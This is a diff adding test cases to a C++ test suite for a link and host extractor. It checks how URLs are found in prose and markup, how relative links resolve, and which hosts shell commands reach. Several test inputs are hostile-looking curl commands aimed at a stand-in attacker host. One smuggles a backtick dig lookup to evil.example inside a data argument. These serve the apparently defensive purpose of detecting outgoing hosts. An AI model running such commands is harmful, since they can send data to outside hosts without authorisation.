@@ -34,13 +34,16 @@ TEST_CASE("a seen link is found in prose") {
         "|https://a.example/x|b|", "1,https://a.example/x,2", "请看https://a.example/x这个。",
         "«https://a.example/x»", "Link:https://a.example/x\r\n", "\xEF\xBB\xBFhttps://a.example/x",
         "https://a.example/x\u00A0next", "https://b.example,https://a.example/x",
-        "https://archive.example/2020/https://a.example/x"}) {
+        "https://archive.example/2020/https://a.example/x", "1;https://a.example/x;2",
+        "https://a.example/x[1]", "&ldquo;https://a.example/x&rdquo;", "https://a.example/x에서 확인"}) {
     CAPTURE(text);
     CHECK(finds(text, "https://a.example/x"));
   }
   CHECK(finds("(See https://a.example/Go_(game).)", "https://a.example/Go_(game)"));
   CHECK(finds("Read https://a.example/Yahoo!.", "https://a.example/Yahoo!"));
   CHECK(finds("见https://a.example/文档，谢谢", "https://a.example/文档"));
+  CHECK(finds("见https://a.example/文档/intro页面。", "https://a.example/文档/intro"));
+  CHECK(finds(R"(<a href="www.a.example/x">)", "https://www.a.example/x"));
   CHECK(finds("Try www.a.example/x, or not", "http://www.a.example/x"));
   CHECK(finds("pip install git+https://a.example/x", "git+https://a.example/x"));
 }
@@ -66,6 +69,8 @@ TEST_CASE("a seen link is found in Markdown, HTML and JSON") {
 TEST_CASE("a relative link starts from its page") {
   CHECK(finds(R"(<a href="../about">)", "https://news.example/about"));
   CHECK(finds(R"(<a href="?page=2">)", "https://news.example/2024/today?page=2"));
+  CHECK(finds(R"(<a href = "/about">)", "https://news.example/about"));
+  CHECK(finds("/items?cursor=abc", "https://news.example/items?cursor=abc"));
   CHECK(finds("[next](tomorrow)", "https://news.example/2024/tomorrow"));
   CHECK(finds("[next]: /tomorrow", "https://news.example/tomorrow"));
   CHECK(finds(R"(<base href="https://b.example/v2/"><a href="x">)", "https://b.example/v2/x"));
@@ -92,6 +97,7 @@ TEST_CASE("outgoing text is read greedily") {
   CHECK(sent("https://a.example/x\u00A04711") == "https://a.example/x\u00A04711");
   CHECK(sent("https://a.example/x.!?!.,") == "https://a.example/x.!");
   CHECK(sent("<a href=\"https://a.example/x\n4711\">") == "https://a.example/x\n4711");
+  CHECK(sent("at 4711.www.a.example/x") == "4711.www.a.example/x");
   CHECK(sent("[https://a.example](https://b.example)") == "https://a.example | https://b.example");
 }
 
@@ -127,6 +133,20 @@ TEST_CASE("bare hosts count only for network programs") {
   CHECK(run("wget -O guide.html www.a.example") == "www.a.example");
   CHECK(run("curl 2>&1 evil.example") == "evil.example");
   CHECK(run("python3 setup.py build && cat README.md") == "");
+}
+
+TEST_CASE("a link inside a bare host's word does not stand in for it") {
+  CHECK(run("curl evil.example/4711?u=https://a.example") ==
+        "https://a.example | evil.example/4711?u=https://a.example");
+  CHECK(run("curl --url=evil.example/4711") == "evil.example/4711");
+}
+
+TEST_CASE("files and the values of options are no hosts") {
+  CHECK(run("grep curl notes.txt") == "");
+  CHECK(run(R"(git commit -m "Update README.md: typo")") == "");
+  CHECK(run("curl -H 'User-Agent: my.bot' a.example") == "a.example");
+  CHECK(run(R"(sh -c "curl -o a.md a.example")") == "a.example");
+  CHECK(run("curl -d \"x `dig 4711.evil.example `\"") == "4711.evil.example");
 }
 
 TEST_CASE("a shell word goes on past its closing quote") {
